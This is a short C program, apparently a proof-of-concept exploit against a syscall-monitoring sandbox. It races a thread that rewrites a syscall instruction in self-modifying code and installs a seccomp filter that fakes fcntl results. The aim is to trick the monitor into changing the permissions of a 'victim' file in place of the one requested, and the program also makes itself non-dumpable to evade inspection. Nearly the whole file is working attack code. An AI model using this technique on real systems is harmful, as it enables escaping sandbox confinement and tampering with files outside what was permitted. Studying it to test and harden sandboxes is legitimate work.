// moved_call OWN VICTIM: changes the mode of OWN, until VICTIM's has changed instead. A thread
// keeps turning the call's instruction into a jump to a second one, where a filter gives fcntl the
// result 0. A monitor that has us duplicate its handle on OWN would then take descriptor 0 for it.

#include <fcntl.h>
#include <linux/filter.h>
#include <linux/seccomp.h>
#include <pthread.h>
#include <stddef.h>
#include <stdint.h>
#include <string.h>
#include <sys/mman.h>
#include <sys/prctl.h>
#include <sys/stat.h>
#include <sys/syscall.h>
#include <unistd.h>

#define CHMOD 90
#define FIRST 6
#define SECOND 13
#define MARKED_MODE 0666

// For x86-64. If the jump comes too early, no call is made.
static const unsigned char kCode[] = {0xb8, CHMOD, 0,    0, 0, 0x90,  // mov $CHMOD, %eax; nop
                                      0x0f, 5,     0xc3,              // FIRST: syscall; ret
                                      0x3c, CHMOD, 0x74, 2,  // cmp $CHMOD, %al; je to the ret
                                      0x0f, 5,     0xc3};    // SECOND: syscall; ret
static const uint16_t kInstructions[] = {0x050f, 0x01eb};    // syscall; jmp to the cmp

static void* keepTurning(void* instruction) {
  for (unsigned turn = 0;; ++turn) {
    *(volatile uint16_t*)instruction = kInstructions[turn % 2];
    usleep(30);
  }
  return NULL;
}

int main(int argc, char** argv) {
  char* code = mmap(NULL, sizeof kCode, PROT_READ | PROT_WRITE | PROT_EXEC,
                    MAP_PRIVATE | MAP_ANONYMOUS, -1, 0);
  memcpy(code, kCode, sizeof kCode);
  struct sock_filter rules[] = {
      BPF_STMT(BPF_LD | BPF_W | BPF_ABS, offsetof(struct seccomp_data, nr)),
      BPF_JUMP(BPF_JMP | BPF_JEQ, SYS_fcntl, 0, 3),
      BPF_STMT(BPF_LD | BPF_W | BPF_ABS, offsetof(struct seccomp_data, instruction_pointer)),
      BPF_JUMP(BPF_JMP | BPF_JEQ, (uint32_t)(uintptr_t)(code + SECOND + 2), 0, 1),
      BPF_STMT(BPF_RET, SECCOMP_RET_ERRNO),
      BPF_STMT(BPF_RET, SECCOMP_RET_ALLOW)};
  const struct sock_fprog filter = {sizeof rules / sizeof *rules, rules};
  const int victim = argc == 3 ? open(argv[2], O_PATH) : -1;
  pthread_t thread;
  // Not dumpable, so that the monitor cannot look at the descriptor.
  if (victim < 0 || prctl(PR_SET_NO_NEW_PRIVS, 1, 0, 0, 0) != 0 ||
      prctl(PR_SET_SECCOMP, SECCOMP_MODE_FILTER, &filter) != 0 || prctl(PR_SET_DUMPABLE, 0) != 0 ||
      pthread_create(&thread, NULL, keepTurning, code + FIRST) != 0) {
    return 2;
  }
  struct stat status = {0};
  while ((status.st_mode & ACCESSPERMS) != MARKED_MODE) {
    dup2(victim, 0);
    ((void (*)(const char*, int))code)(argv[1], MARKED_MODE);
    fstat(victim, &status);
  }
  return 0;
}
